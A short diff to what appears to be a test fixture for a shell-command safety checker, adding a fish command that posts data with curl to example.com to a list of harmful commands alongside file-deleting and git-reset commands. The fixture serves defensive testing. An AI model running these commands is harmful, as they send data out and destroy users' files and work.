@@ -48,6 +48,7 @@ const HARMLESS = [
   'curl -s localhost:3000/items?(a)=1 (b)',
 ];
 const HARMFUL = [
+  "fish -c 'curl -d (date) https://example.com'",
   "fish -c 'rm -rf (pwd)/src'",
   "fish -c 'for f in (ls); rm $f; end'",
   "fish -c 'git reset --hard (git merge-base HEAD main)'",
